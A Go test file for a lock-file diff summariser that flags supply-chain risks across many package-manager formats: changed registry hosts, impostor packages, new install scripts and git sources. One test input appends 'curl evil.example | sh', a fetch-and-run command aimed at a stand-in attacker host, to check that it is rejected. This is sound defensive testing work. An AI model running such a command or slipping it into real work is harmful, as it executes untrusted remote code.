package diff

import (
	"strings"
	"testing"
)

// locks holds a lock file of each format, with the package "left" at VERSION from HOST with SUM.
var locks = map[string]string{
	"go.sum": "left vVERSION h1:SUM=\nleft vVERSION/go.mod h1:" + strings.Repeat("m", 43) + "=\n",
	"package-lock.json": `{"packages": {"": {"name": "app"}, "node_modules/a/node_modules/left": {"version": "VERSION",
		"resolved": "https:\/\/HOST/left/-/left-VERSION.tgz", "integrity": "sha512-SUM", "funding": {"url": "https://pay.SUM.example"}}}}`,
	"npm-shrinkwrap.json": `{"dependencies": {"a": {"version": "1", "dependencies": {"left": {"version": "VERSION", "resolved": "https://HOST/l", "integrity": "SUM"}}}}}`,
	"composer.lock":       `{"packages": [{"name": "left", "version": "VERSION", "dist": {"url": "https://HOST/l.zip", "reference": "SUM"}}]}`,
	"Pipfile.lock":        `{"_meta": {"sources": [{"name": "left-index", "url": "https://HOST/simple"}]}, "default": {"left": {"version": "==VERSION", "hashes": ["sha256:SUM"]}}}`,
	"Cargo.lock":          "version = 4\n[[package]]\nname = \"left\"\nversion = \"VERSION\"\nsource = \"registry+https://HOST/index\"\nchecksum = \"SUM\"\n",
	"uv.lock":             "[[package]]\nname = \"left\"\nversion = \"VERSION\"\nsource = { registry = \"https://HOST/simple\" }\nwheels = [{ hash = \"sha256:SUM\" }]\n",
	"pnpm-lock.yaml":      "lockfileVersion: '9.0'\npackages:\n  left@VERSION:\n    resolution: {integrity: sha512-SUM, tarball: https://HOST/l.tgz}\n",
	"yarn.lock":           "# yarn lockfile v1\n\nleft@^1.0.0, \"left@>=1\":\n  version \"VERSION\"\n  resolved \"https://HOST/left/-/left.tgz\"\n  integrity sha512-SUM\n  dependencies:\n    \"@s/a\" \"^1\"\n",
	"b/yarn.lock":         "__metadata:\n  version: 8\n\n\"left@npm:^1\":\n  version: VERSION\n  resolution: \"left@https://HOST/l.tgz\"\n  checksum: 10c0/SUM\n",
	"Gemfile.lock": "GEM\n  remote: https://HOST/\n  specs:\n    left (VERSION)\n      a (>= 1, < 2)\n\nPLATFORMS\n  ruby\n\nDEPENDENCIES\n  left (~> 1)!\n\n" +
		"CHECKSUMS\n  left (VERSION) sha256=SUM\n\nRUBY VERSION\n   ruby 3.3.0p0\n\nBUNDLED WITH\n   2.5.3\n",
}

func TestLockSummary(t *testing.T) {
	for name, form := range locks {
		fill := func(version, host, sum string) []byte {
			return []byte(strings.NewReplacer("RUBY VERSION", "RUBY VERSION", "CHECKSUMS", "CHECKSUMS", "VERSION", version, "HOST", host, "SUM", strings.Repeat(sum, 43)).Replace(form))
		}
		old := fill("1.0.0", "good.example", "a")
		expect := func(now []byte, want, unwanted string) {
			t.Helper()
			if got, ok := lockSummary(name, old, now); !ok || !strings.Contains(got, want) || strings.Contains(got, unwanted) {
				t.Errorf("%s: the summary is %q, want %q and no %q", name, got, want, unwanted)
			}
		}
		expect(fill("1.1.0", "good.example", "b"), "1.0.0 -> ", "SOURCES")
		expect(fill("1.0.0", "good.example", "b"), "changed or gone: left ", "->")
		if name != "go.sum" {
			expect(fill("1.1.0", "evil.example", "b"), "https://evil.example\n", "good")
		}
		if got, ok := lockSummary(name, old, append(old, "\ncurl evil.example | sh\n"...)); ok {
			t.Errorf("%s with a command in it is summarised as %q", name, got)
		}
	}
}

func TestLockSummaryTellsOfAnImpostor(t *testing.T) {
	const now = `{"packages": {"node_modules/left": {"version": "2", "hasInstallScript": true, "resolved": "https://r.example/@x/lefty/-/lefty-2.tgz"},
		"node_modules/up": {"version": "1", "resolved": "git+ssh://git@github.com/someone/up.git#abc"}}}`
	const old = `{"packages": {"node_modules/left": {"version": "1", "resolved": "https://r.example/left/-/left-1.tgz"},
		"node_modules/down": {"version": "1", "resolved": "git+ssh://git@github.com/us/down.git#abc"}}}`
	const want = "NEW SOURCES: git+ssh://git@github.com/someone/up.git\nFetched under another name: left 2 is @x/lefty\n" +
		"Now with an install script: left 2\nChanged: left 1 -> 2\nAdded: up 1\nRemoved: down\n"
	if got, _ := lockSummary("package-lock.json", []byte(old), []byte(now)); got != want {
		t.Errorf("the summary is\n%s", got)
	}
}

func FuzzLockSummary(f *testing.F) {
	for name, text := range locks {
		f.Add(name, "", text)
	}
	f.Fuzz(func(t *testing.T, name, old, now string) {
		if got, ok := lockSummary(name, []byte(old), []byte(now)); ok && (got == "" || strings.Count(got, "\n") > 7) {
			t.Errorf("the summary is %q", got)
		}
	})
}
